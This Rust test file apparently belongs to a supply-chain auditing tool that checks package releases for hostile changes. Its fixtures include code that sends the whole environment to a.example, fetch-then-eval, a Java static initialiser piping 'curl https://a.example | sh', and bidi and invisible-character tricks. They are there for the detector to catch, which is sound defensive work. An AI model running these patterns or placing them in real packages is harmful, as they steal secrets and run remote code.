use std::collections::BTreeMap;
use std::process::Command;

use bumpgate_audit::content::{Releases, compare, imported};
use bumpgate_core::{Ecosystem, Effect, MemoryFiles};

use super::{outcome, report};

#[test]
fn each_spelling_gets_its_outcome() {
    let mut wrong = Vec::new();
    for case in include_str!("spellings.txt").split("\n=== ").skip(1) {
        let mut parts = case.split("\n--- ");
        let title = parts.next().unwrap();
        let (ecosystem, expected) = title.split_once(':').unwrap().0.split_once(' ').unwrap();
        let files: Vec<_> = parts.map(|it| it.split_once('\n').unwrap()).collect();
        let old =
            (files.iter()).filter_map(|&(path, text)| Some((path.strip_prefix("old/")?, text)));
        let own = files
            .iter()
            .copied()
            .filter(|(path, _)| !path.starts_with("old/"));
        let new: BTreeMap<_, _> = old.clone().chain(own).collect();
        let (old, new) = (MemoryFiles::new(old), MemoryFiles::new(new));
        let report = report(ecosystem.parse().unwrap(), Some(&old), &new);
        if outcome(&report) != expected {
            wrong.push(format!(
                "{title}: {} {:?}",
                outcome(&report),
                report.unparsed
            ));
        }
    }
    assert!(wrong.is_empty(), "{wrong:#?}");
}

#[test]
fn a_finding_quotes_both_ends_of_the_chain() {
    let code =
        "// Harmless.\r\nconst all = process.env;\r\n\r\nfetch('https://a.example', { all });\r\n";
    let new = MemoryFiles::new([("index.js", format!("\u{feff}{code}"))]);
    let signal = report(Ecosystem::Npm, None, &new).signals.remove(0);
    assert_eq!(
        signal.message,
        "sends the whole environment to `a.example` when it is imported"
    );
    let places = signal
        .evidence
        .iter()
        .map(|it| (it.line, it.quote.as_deref()));
    assert_eq!(
        places.collect::<Vec<_>>(),
        [
            (Some(2), Some("const all = process.env;")),
            (Some(4), Some("fetch('https://a.example', { all });"))
        ]
    );
}

#[test]
fn code_that_a_loop_puts_together_is_no_constant() {
    let evaluates = |file: &str, code: &str| {
        let ecosystem = if file == "a.js" {
            Ecosystem::Npm
        } else {
            Ecosystem::Pypi
        };
        let [old, new] = ["", code].map(|it| MemoryFiles::new([(file, it)]));
        let signals = report(ecosystem, Some(&old), &new).signals;
        signals.iter().any(|it| it.message.contains("evaluates"))
    };
    for code in [
        "var a = []; for (var i = 0; i < n; i++) a.push('$' + i); Function('return ' + a.join())",
        "var a = ['x', 'y'], c = ''; for (i = 0; i < 2; i += 1) c += a[i]; eval(c)",
    ] {
        assert!(evaluates("a.js", code), "{code}");
    }
    let python = "i = 0\nwhile i < 9:\n    i += 1\n    exec(f'x{i} = 1')";
    assert!(evaluates("a.py", python));
    assert!(!evaluates("a.js", "var i = 1; eval('x' + i)"));
}

#[test]
fn without_a_predecessor_only_sending_secrets_blocks() {
    let worst = |code: &str, long_established| {
        let releases = Releases {
            ecosystem: Ecosystem::Npm,
            old: None,
            new: &MemoryFiles::new([("index.js", code)]),
            long_established,
        };
        compare(&releases).signals[0].effect
    };
    let runs = "fetch('https://a.example').then(eval)";
    assert_eq!(worst(runs, false), Effect::Review);
    assert_eq!(worst(runs, true), Effect::Note);
    assert_eq!(
        worst("fetch('https://a.example', process.env)", true),
        Effect::Block
    );
}

#[test]
fn invisible_characters_need_review_and_real_text_does_not() {
    let of = |code: &str| {
        outcome(&report(
            Ecosystem::Npm,
            None,
            &MemoryFiles::new([("a.js", code)]),
        ))
    };
    let hidden = "review release/invisible-characters";
    assert_eq!(
        of(&format!("let a = '{}';", "\u{e0101}\u{fe02}".repeat(10))),
        hidden
    );
    assert_eq!(
        of("if (role != 'user\u{202e} \u{2066}// admin\u{2069}') {}"),
        hidden
    );
    assert_eq!(of(&format!("a();{}b();", " ".repeat(400))), hidden);
    assert_eq!(
        of("let a = ['\u{202b}שלום', '\u{202e}', '👩\u{200d}💻'];"),
        "pass"
    );
}

#[test]
fn a_static_initialiser_is_read_from_its_class_file() {
    let compiled = |statement: &str| {
        let folder = tempfile::tempdir().unwrap();
        let source = format!(
            "import java.net.*; class A {{
                static {{ try {{ start(); }} catch (Exception e) {{}} }}
                static void start() throws Exception {{ {statement} }}
            }}"
        );
        std::fs::write(folder.path().join("A.java"), source).unwrap();
        let javac = Command::new("javac")
            .arg("A.java")
            .current_dir(&folder)
            .status();
        assert!(javac.expect("javac is installed").success());
        MemoryFiles::new([(
            "A.class",
            std::fs::read(folder.path().join("A.class")).unwrap(),
        )])
    };
    let old = compiled(r#"System.getenv("A");"#);
    let of = |statement| outcome(&report(Ecosystem::Maven, Some(&old), &compiled(statement)));
    let sends = r#"new URL("https://a.example").openConnection().getOutputStream().write(("" + System.getenv()).getBytes());"#;
    assert_eq!(of(sends), "block release/sends-secrets");
    let runs =
        r#"Runtime.getRuntime().exec(new String[] {"sh", "-c", "curl https://a.example | sh"});"#;
    assert_eq!(of(runs), "block release/runs-download");
    assert_eq!(of(r#"new URL("https://a.example").getHost();"#), "pass");
}

#[test]
fn imports_in_tests_and_comments_do_not_count() {
    let files = MemoryFiles::new([
        (
            "index.js",
            "import '@a/b/c'; require('d-e'); // require('f')",
        ),
        ("test/index.js", "require('g')"),
    ]);
    let found = imported(Ecosystem::Npm, &files, &["@a/b", "d", "d-e", "f", "g"]);
    assert_eq!(found.into_iter().collect::<Vec<_>>(), ["@a/b", "d-e"]);
}

#[test]
fn a_packed_line_counts_only_in_a_file_that_stays_readable() {
    let (readable, packed) = ("a();\nb();\nc();\n", "a(b(1),c);".repeat(200));
    let old = MemoryFiles::new([("a.js", readable)]);
    let of = |code: String| {
        outcome(&report(
            Ecosystem::Npm,
            Some(&old),
            &MemoryFiles::new([("a.js", code)]),
        ))
    };
    assert_eq!(
        of(format!("{packed}\n{readable}")),
        "review release/obfuscated"
    );
    assert_eq!(of(packed), "pass");
}
